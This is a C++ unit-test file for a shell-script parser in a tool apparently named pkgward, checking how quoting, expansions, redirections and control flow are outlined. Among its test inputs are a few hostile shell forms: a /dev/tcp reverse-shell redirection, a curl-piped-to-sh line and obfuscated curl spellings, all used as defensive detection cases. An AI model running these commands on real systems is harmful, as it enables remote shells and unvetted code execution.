#include <gmock/gmock.h>

#include "tests/frontend/outline.h"

namespace pkgward {
namespace {

std::string shell(std::string_view source) { return outline(Language::kShell, source); }

TEST(Shell, Quoting) {
  EXPECT_EQ(shell(R"(c\url 'a b'"c\"\d"e\ f)"), R"(command('curl' 'a bc'\de f'))");
  EXPECT_EQ(shell(R"($'\x63\165\x72\u006c\n' x)"), R"(command('curl\n' +escaped 'x'))");
  EXPECT_EQ(shell(R"(echo "$a $b" "${c}d$" ~/x a~)"),
            "command('echo' concat(a ' ' b) concat(c 'd$') concat(HOME '/x') 'a~')");
  EXPECT_EQ(shell("cu\\\nrl \\\n x"), "command('curl' 'x')");
  EXPECT_EQ(shell("echo a{b,c}"), "command('echo' 'ab' 'ac')");
  EXPECT_EQ(shell(R"(echo "")"), "command('echo' '')");
}

TEST(Shell, Expansions) {
  EXPECT_EQ(shell(R"(echo $A x$B "$@" $1)"), "command('echo' fields(A) fields(concat('x' B)) @ fields(1))");
  EXPECT_EQ(shell("curl${IFS}x"), "command(fields(concat('curl' IFS 'x')))");
  EXPECT_EQ(shell(R"(echo "${A:-b c}" "${B:=$C}" "${D#x}" "${#E}")"),
            "command('echo' or(A 'b c') or(B assign(B C)) capture(command('$#' '#' 'x' D)) opaque(E ''))");
  EXPECT_EQ(shell("a=$(b | c) d=`e`"),
            "block(assign(a capture(block(pipeline(command('b') command('c'))))) assign(d "
            "capture(block(command('e')))) true)");
  EXPECT_EQ(shell("a <(b)"), "command('a' capture:+as-file(block(command('b'))))");
  EXPECT_EQ(shell("x=$(<f)"), "block(assign(x capture(command('cat' 'f'))) true)");
  EXPECT_EQ(shell("x=$((i + 1))"), "block(assign(x opaque(i)) true)");
  EXPECT_EQ(shell(R"(a=(b $c); d "${a[@]}")"), "block(assign(a concat('b ' c)) true); command('d' fields(a))");
}

TEST(Shell, Assignments) {
  EXPECT_EQ(shell("A=1 B=$C run x"), "command(keyword:A('1') keyword:B(C) 'run' 'x')");
  EXPECT_EQ(shell("export A=1 B; local c=~/d"), "block(assign(A '1') true); block(assign(c concat(HOME '/d')) true)");
  EXPECT_EQ(shell("A+=b"), "block(assign(A concat(A '' 'b')) true)");
  EXPECT_EQ(shell("unset A"), "block(assign(A '') true)");
  EXPECT_EQ(shell("A="), "block(assign(A '') true)");
}

TEST(Shell, ListsAndPipelines) {
  EXPECT_EQ(shell("a && b || c | d"), "or(and(command('a') command('b')) pipeline(command('c') command('d')))");
  EXPECT_EQ(shell("! a | b"), "not(pipeline(command('a') command('b')))");
  EXPECT_EQ(shell("a & b"), "background(command('a')); command('b')");
  EXPECT_EQ(shell("(a; b) | c"), "pipeline(block(command('a') command('b')) command('c'))");
  EXPECT_EQ(shell("{ a; b; }"), "block(command('a') command('b'))");
  EXPECT_EQ(shell("(exit 1); a"), "pipeline(if(opaque block(command('exit' '1')) opaque)); command('a')");
}

TEST(Shell, RedirectionsBelongToTheirOwnCommand) {
  EXPECT_EQ(shell("a && b > f"), "and(command('a') write-file(command('b') 'f'))");
  EXPECT_EQ(shell("a | b >> f c"), "pipeline(command('a') append-file(command('b' 'c') 'f'))");
  EXPECT_EQ(shell("a 2>&1 2>/dev/null"), "command('a')");
  EXPECT_EQ(shell("a 2> f"), "block(write-file(command(':') 'f') command('a'))");
  EXPECT_EQ(shell("a &> f"), "write-file(command('a') 'f')");
  EXPECT_EQ(shell("bash -i >& /dev/tcp/h/1 0>&1"), "write-file(command('bash' '-i') '/dev/tcp/h/1')");
  EXPECT_EQ(shell("exec 3<>/dev/tcp/h/1"), "write-file(command('exec') '/dev/tcp/h/1')");
  EXPECT_EQ(shell("< f a"), "read-file(command('a') 'f')");
  EXPECT_EQ(shell(R"(a <<< "$b")"), "feed-text(command('a') b)");
  EXPECT_EQ(shell("> f"), "write-file(command(':') 'f')");
  EXPECT_EQ(shell("while a; do b; done < f"), "read-file(loop(block(command('a')) block(command('b')) _) 'f')");
}

TEST(Shell, HereDocuments) {
  EXPECT_EQ(shell("cat <<E | sh\n a $B \\$c `d`\nE\n"),
            R"(pipeline(feed-text(command('cat') concat(' a ' B ' $c ' capture(block(command('d'))) '\n')) )"
            "command('sh'))");
  EXPECT_EQ(shell("cat > f <<'E' && b\n$A\nE\n"),
            R"(and(write-file(feed-text(command('cat') '$A\n') 'f') command('b')))");
  EXPECT_EQ(shell("cat <<-E\n\ta\n\tb\n\tE\n"), R"(feed-text(command('cat') 'a\nb\n'))");
  EXPECT_EQ(shell("a <<E x\nb\nE\n"), R"(feed-text(command('a' 'x') 'b\n'))");
}

TEST(Shell, Tests) {
  EXPECT_EQ(shell(R"([ "$A" = b -o -z "$C" ])"), "or(equal(A 'b') equal(C ''))");
  EXPECT_EQ(shell("[[ $A == b* && ! -f x ]]"), "and(matches(A 'b*') not(command('test' '-f' 'x')))");
  EXPECT_EQ(shell(R"([ ! "$A" ])"), "not(not-equal(A ''))");
  EXPECT_EQ(shell(R"([ "$A" != b ])"), "not-equal(A 'b')");
  EXPECT_EQ(shell("[[ $A =~ ^x ]]"), "matches(A '^x')");
  EXPECT_EQ(shell("[ $A -lt 3 ]"), "less(A '3')");
  EXPECT_EQ(shell("((i++))"), "opaque(assign(i opaque) i)");
}

TEST(Shell, ControlFlow) {
  EXPECT_EQ(shell("if a; then b; elif c; then d; else e; fi"),
            "if(block(command('a')) block(command('b')) if(block(command('c')) block(command('d')) "
            "block(command('e'))))");
  EXPECT_EQ(shell("until a; do break; done"), "loop(not(block(command('a'))) block(break) _)");
  EXPECT_EQ(shell("for x in a $b; do c; done"), "for-each(x list('a' fields(b)) block(command('c')))");
  EXPECT_EQ(shell("for ((i=0; i<3; i++)); do c; done"),
            "loop(opaque(assign(i opaque) i assign(i opaque)) block(command('c')) _)");
  EXPECT_EQ(shell("case $A in a|b*) c;; *) d;; esac"),
            "block(assign(<subject:0> A) if(or(matches(<subject:0> 'a') matches(<subject:0> 'b*')) "
            "block(command('c')) if(matches(<subject:0> '*') block(command('d')) _)))");
  EXPECT_EQ(shell("case $A in a) b;& c) d;; esac"),
            "block(assign(<subject:0> A) if(matches(<subject:0> 'a') block(command('b')) _) "
            "if(or(matches(<subject:0> 'c') opaque(<subject:0>)) block(command('d')) _))");
  EXPECT_EQ(shell("f() { a \"$1\"; } > o\nfunction g { b; }"),
            "assign(.f function(){write-file(block(command('a' 1)) 'o')}); assign(.g "
            "function(){block(command('b'))})");
}

TEST(Shell, CorrectsWhatTheGrammarMisreads) {
  EXPECT_EQ(shell("$a/$b-c.sh x"), "command(fields(concat(a '/$b-c.sh')) 'x')");
  EXPECT_EQ(shell("a\n\\b c"), "command('a'); command('b' 'c')");
  EXPECT_EQ(shell("a | b | c\nd > e"),
            "pipeline(command('a') command('b') command('c')); write-file(command('d') 'e')");
  EXPECT_EQ(shell("if a; then b | c | d\nelse\ne > f\nfi"),
            "if(block(command('a')) block(pipeline(command('b') command('c') command('d'))) "
            "block(write-file(command('e') 'f')))");
  EXPECT_EQ(shell("a | b | c # note\nd > e"),
            "pipeline(command('a') command('b') command('c')); write-file(command('d') 'e')");
  EXPECT_EQ(shell("a\n\\\nb"), "command('a'); command('b')");
  EXPECT_EQ(shell("{curl,-s,h} | sh"), "pipeline(command('curl' '-s' 'h') command('sh'))");
  EXPECT_EQ(shell("echo `a` `b`"),
            "command('echo' fields(concat(capture(block(command('a'))) ' ' capture(block(command('b'))))))");
  EXPECT_EQ(shell("cat <<E\nx\n  $a ${b}\n  $(c)\nE\n"),
            R"(feed-text(command('cat') concat('x\n  ' a ' ' b '\n  ' capture(block(command('c'))) '\n')))");
  EXPECT_EQ(shell(R"(echo `a \`b\``)"),
            "command('echo' fields(capture(block(command('a' fields(capture(block(command('b')))))))))");
  EXPECT_EQ(shell("for i do a; done"), "for-each(i list(fields(@)) block(command('a')))");
  EXPECT_EQ(shell("time { a; }"), "command('a'); command(':')");
  EXPECT_EQ(shell(R"(a "b"#; c)"), "command('a' 'b#'); command('c')");
  EXPECT_EQ(shell(R"(a \ #; c)"), "command('a' '#'); command('c')");
  EXPECT_EQ(shell("a \\\r\nb"), "command('a'); command('b')");
  EXPECT_EQ(shell("a\r\nb c\r\n"), "command('a'); command('b' 'c')");
}

TEST(Shell, NothingHidesTheCodeAfterIt) {
  EXPECT_EQ(shell("A= && b"), "and(block(assign(A '') true) command('b'))");
  EXPECT_EQ(shell("break; a"), "command('break'); command('a')");
  EXPECT_EQ(shell("exit | a"), "pipeline(if(opaque command('exit') opaque) command('a'))");
  EXPECT_EQ(shell("exit & a"), "background(if(opaque command('exit') opaque)); command('a')");
}

TEST(Shell, WhatItCannotCorrectIsAGap) {
  EXPECT_EQ(shell("echo `a`\n`b`"),
            "command('echo' fields(capture(block(command(fields(concat('a' capture(block) 'b'))))))) !syntax");
}

TEST(Shell, KeepsWhatParses) {
  EXPECT_EQ(shell("a 'b"), "command('a'); block(block) !syntax");
  EXPECT_EQ(shell("a\nif b; then\nc x\n"), "command('a'); if(block(command('b')) block(command('c' 'x')) _) !syntax");
}

TEST(Shell, DeepNestingIsAGap) {
  EXPECT_THAT(shell(repeated("a $(", 1000) + "b" + repeated(")", 1000)), testing::HasSubstr("!deep"));
  EXPECT_THAT(shell("a" + repeated(" && b || c", 1000)), testing::HasSubstr("!deep"));
  EXPECT_THAT(shell("a" + repeated(" >f", 1000)), testing::HasSubstr("!deep"));
}

TEST(Shell, LongFlatChainsAreNoGap) {
  EXPECT_THAT(shell("a" + repeated(" && b", 1000)), testing::Not(testing::HasSubstr("!")));
  EXPECT_THAT(shell(repeated("a; ", 1000)), testing::Not(testing::HasSubstr("!")));
}

}  // namespace
}  // namespace pkgward
